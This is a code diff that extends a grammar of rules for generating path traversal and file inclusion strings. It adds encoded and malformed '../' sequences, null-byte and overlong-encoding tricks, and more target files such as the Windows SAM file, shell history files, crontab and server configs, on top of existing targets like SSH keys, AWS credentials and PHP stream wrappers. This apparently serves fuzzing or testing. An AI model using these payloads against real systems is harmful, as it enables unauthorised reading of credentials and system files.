@@ -5,6 +5,8 @@ RULES = {
         «folder?»«climb»«target_file»«cut_off?»¦«folder?»«climb»«target_file»¦«climb»«target_file»
         «folder?»«step»«step»«climb»«any_file»¦«climb»«any_file»¦«step»«sensitive_file»¦«step»«sensitive_file»
         «absolute_file»«cut_off?»¦«wrapper»
+        «folder?»«odd_climb»«target_file»¦«folder?»«odd_climb»«any_file»¦«folder?»«climb»«climb?»
+        «folder?»«climb»«any_file»¦«odd_root»«unix_file»¦«step»«sensitive_file»
     """,
     "folder": "/¦/«word»/¦«word»/¦/«word»/«word»/¦/var/www/«word»/¦./¦«word».jpg/",
     "step": "../¦../¦../¦../¦../¦..\\¦..\\",
@@ -19,16 +21,20 @@ RULES = {
         root/.ssh/id_rsa¦home/«word»/.ssh/authorized_keys¦var/log/«word»/access.log
         var/log/auth.log¦home/«word»/.aws/credentials
         var/run/secrets/kubernetes.io/serviceaccount/token
+        etc/«word»/«word».conf¦var/log/«word»_log¦var/log/«word»/error.log¦etc/motd¦etc/crontab
+        usr/local/«word»/conf/«word».conf¦usr/local/«word»/logs/access_log¦proc/«word»/«word»
     """,
     "windows_file": """
         boot.ini¦windows\\win.ini¦windows/win.ini¦windows\\system.ini¦winnt\\win.ini
         windows\\system32\\drivers\\etc\\hosts¦windows\\system32\\config\\sam
         inetpub\\wwwroot\\web.config
+        inetpub\\wwwroot\\«word».asa¦windows\\repair\\sam¦windows\\«word».log
     """,
     "sensitive_file": """
         .env¦.git/config¦.htaccess¦.htpasswd¦WEB-INF/web.xml¦web.config¦«word».php
         «word»-«word».php¦«word»-config.php¦«word»/«word».php¦«word».ini¦«word».conf¦«word».yml¦«word».properties
         «word».sql¦«word».py
+        «word».«word».php¦«word».inc¦«word».bak¦«word».db¦global.asa¦.«word»_history
     """,
     "target_file": "«unix_file»¦«unix_file»¦«windows_file»¦«sensitive_file»",
     "any_file": "«word»¦«word»/«word»¦«word».«letters»¦«word»/«word».txt¦«word»/",
@@ -39,4 +45,14 @@ RULES = {
         php://filter/convert.base64-encode/resource=«word»¦phar://«word».jpg/«word»¦php://input
         php://filter/read=string.rot13/resource=«sensitive_file»¦zip://«word».zip#«word».php
     """,
+    "odd_climb": """
+        «dots»«odd_slash»«dots»«odd_slash»¦«dots»«odd_slash»«odd_climb»¦0x2e0x2e0x2f0x2e0x2e0x2f
+        0x2e0x2e0x5c0x2e0x2e0x5c0x2e0x2e0x5c¦0x2e0x2e/0x2e0x2e/
+    """,
+    "dots": "..¦..¦..¦..¦...¦....¦.%00.¦.?¦?.",
+    "odd_slash": """
+        /¦\\¦//¦/./¦\\.\\¦%«letter»«letter»¦%«number»«letter»¦%«number»%«letter»¦%u«hex»¦0x2f¦0x5c
+        %c1%«number»«letter»¦%00/¦%ff/¦%01/
+    """,
+    "odd_root": "//¦/./¦/././¦\\¦/../¦.//¦/«word»/../",
 }
